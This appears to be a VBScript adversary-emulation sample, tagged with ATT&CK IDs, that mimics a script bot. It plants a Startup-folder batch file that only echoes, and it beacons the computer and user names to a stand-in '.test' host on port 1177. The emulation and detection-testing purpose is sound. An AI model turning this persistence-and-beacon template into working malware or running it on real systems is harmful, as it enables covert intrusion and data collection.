' Imitates a script bot: puts an echo in the Startup folder and checks in with the machine's names. It obeys nothing.
' T1059.005 T1547.001 T1082 T1071.001
Set files = CreateObject("Scripting.FileSystemObject")
home = CreateObject("WScript.Shell").ExpandEnvironmentStrings("%USERPROFILE%")
If Not files.FolderExists(home & "\AppData\Roaming\Mozilla\Firefox\Profiles\k3v8q1zt.default-esr") Then WScript.Quit
Set entry = files.CreateTextFile(home & "\AppData\Roaming\Microsoft\Windows\Start Menu\Programs\Startup\sync.bat")
entry.WriteLine "@echo started"
entry.Close
Set shell = CreateObject("WScript.Shell")
Set web = CreateObject("WinHttp.WinHttpRequest.5.1")
web.Open "POST", "http://home.dyn-host.test:1177/ready", False
web.SetRequestHeader "User-Agent", shell.ExpandEnvironmentStrings("%COMPUTERNAME%<|>%USERNAME%")
web.Send ""
